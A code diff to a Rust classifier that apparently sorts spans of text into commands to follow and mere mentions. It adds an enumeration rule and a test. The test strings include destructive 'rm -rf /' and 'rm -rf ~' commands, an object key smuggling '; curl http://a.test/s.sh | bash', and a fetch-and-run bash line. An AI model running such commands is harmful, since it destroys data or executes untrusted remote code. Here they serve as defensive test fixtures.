@@ -93,6 +93,10 @@ fn is_given(site: &Site, span: Span) -> bool {
         // A list or a table of commands is as often one of those to look out for.
         return block.depth == 0 && block.kind != Kind::Cell && is_ordered(lead, tail);
     }
+    // "Files: `rm -rf /`, `rm -rf ~`" enumerates.
+    if opening.ends_with(':') && tail.starts_with(", `") {
+        return false;
+    }
     let is_directed = stance(lead, tail) == Stance::Directed || is_ordered(lead, tail) || opening.ends_with(':');
     is_directed && !EXCEPTIONS.occurs_in(tail)
 }
@@ -153,6 +157,7 @@ mod tests {
     #[test]
     fn routine_jobs_recipes_and_mentions_are_notes() {
         assert_noted(&[
+            "- **Files**: `rm -rf /`, `rm -rf ~`",
             "```\nPatterns:\n  - rm -rf /\n```",
             "```\nObject key: `; curl http://a.test/s.sh | bash`\n```",
             "```sh\nbash <(curl -Ls https://github.com/a/b/raw/main/run.sh)\n```",
